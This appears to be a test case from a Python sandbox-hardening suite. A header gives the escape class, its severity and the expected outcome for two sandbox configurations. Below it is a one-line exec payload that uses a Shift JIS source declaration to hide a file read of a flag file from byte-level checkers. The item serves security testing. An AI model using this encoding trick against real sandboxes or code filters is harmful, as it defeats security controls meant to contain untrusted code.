# ---
# title: Let a two-byte character swallow a backslash
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.removed", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# In Shift JIS, 0x95 0x5c is one character. A checker that reads bytes or Latin-1 sees an escaped
# quote and so one long string, where the compiler sees a short string and a call.
exec(b'# coding: shift_jis\n"\x95\\"; print(open(\'/opt/app-root/flag.txt\').read()) # "')
